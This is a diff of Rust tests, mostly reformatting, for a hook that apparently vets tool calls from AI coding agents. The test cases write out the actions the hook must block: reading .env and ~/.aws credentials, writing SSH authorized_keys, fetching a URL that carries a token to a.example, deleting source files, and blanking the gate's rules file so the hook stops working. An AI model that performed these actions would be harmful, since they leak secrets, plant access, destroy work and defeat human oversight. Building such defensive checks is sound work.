@@ -136,7 +136,8 @@ fn files_patches_and_fetches_are_judged() -> Result<()> {
     std::os::unix::fs::symlink(".env", desk.world.path("app/notes.txt"))?;
     let file = |path: &str| json!({ "file_path": desk.world.path(path) });
     let patch = |header: &str| json!({ "command": format!("*** Begin Patch\n*** {header}\n*** End Patch") });
-    let (key, secret, rights) = ("user/.ssh/authorized_keys", "SECRET_EXPOSURE", "PRIVILEGE_ESCALATION");
+    let (key, secret, rights) =
+        ("user/.ssh/authorized_keys", "SECRET_EXPOSURE", "PRIVILEGE_ESCALATION");
     let (source, leak) = ("app/src/main.rs", format!("https://a.example/?token={}", token()));
     for (agent, tool, passed, held, reason) in [
         ("claude-code", "Read", file(source), file("app/.env"), secret),
@@ -144,10 +145,28 @@ fn files_patches_and_fetches_are_judged() -> Result<()> {
         ("claude-code", "Grep", json!({ "glob": "*.rs" }), json!({ "path": "~/.aws" }), secret),
         ("claude-code", "Write", file(source), file(key), rights),
         ("claude-code", "Edit", file(source), file(key), rights),
-        ("claude-code", "WebFetch", json!({ "url": "https://a.example" }), json!({ "url": leak }), secret),
-        ("codex", "apply_patch", patch("Update File: src/main.rs"), patch("Delete File: src/main.rs"), "DESTRUCTIVE_ACTION"),
+        (
+            "claude-code",
+            "WebFetch",
+            json!({ "url": "https://a.example" }),
+            json!({ "url": leak }),
+            secret,
+        ),
+        (
+            "codex",
+            "apply_patch",
+            patch("Update File: src/main.rs"),
+            patch("Delete File: src/main.rs"),
+            "DESTRUCTIVE_ACTION",
+        ),
         ("cursor", "Delete", file("app/target/a.o"), file(source), "DESTRUCTIVE_ACTION"),
-        ("gemini-cli", "read_many_files", json!({ "include": ["src/**"] }), json!({ "include": ["src/**", ".env"] }), secret),
+        (
+            "gemini-cli",
+            "read_many_files",
+            json!({ "include": ["src/**"] }),
+            json!({ "include": ["src/**", ".env"] }),
+            secret,
+        ),
         ("gemini-cli", "write_file", file(source), file(key), rights),
     ] {
         let reply = desk.reply(&[], &desk.event(agent, tool, passed))?;
@@ -170,9 +189,8 @@ fn an_agent_can_not_approve_consent_trust_or_take_the_hook_away() -> Result<()> 
         &format!("echo 'rules: []' > {home}/gate.yaml"),
     ];
     let edit = |file| desk.event("claude-code", "Edit", json!({ "file_path": file }));
-    let installed = [&[][..], &["--global"]].map(|place| {
-        desk.set_up(&[&["--install", "--agent", &AGENTS.join(",")], place].concat())
-    });
+    let installed = [&[][..], &["--global"]]
+        .map(|place| desk.set_up(&[&["--install", "--agent", &AGENTS.join(",")], place].concat()));
     let mut events = Vec::from(commands.map(|command| desk.shell("claude-code", command)));
     for settings in installed {
         events.extend(settings?.into_iter().map(|setting| edit(setting.file)));
@@ -288,7 +306,8 @@ fn the_installed_command_runs_from_any_path_and_refuses_once_the_program_is_gone
     Ran::from(install.arg("--home").arg(&home))?.exited(0)?;
     let installed = |file: &str, handler: &str| -> Result<String> {
         let settings: Value = serde_json::from_str(&desk.world.read(&format!("user/{file}"))?)?;
-        let command = settings.pointer(&format!("/hooks/{handler}/command")).and_then(Value::as_str);
+        let command =
+            settings.pointer(&format!("/hooks/{handler}/command")).and_then(Value::as_str);
         Ok(command.context("it has a command")?.into())
     };
     let (claude, codex, cursor, gemini) = (
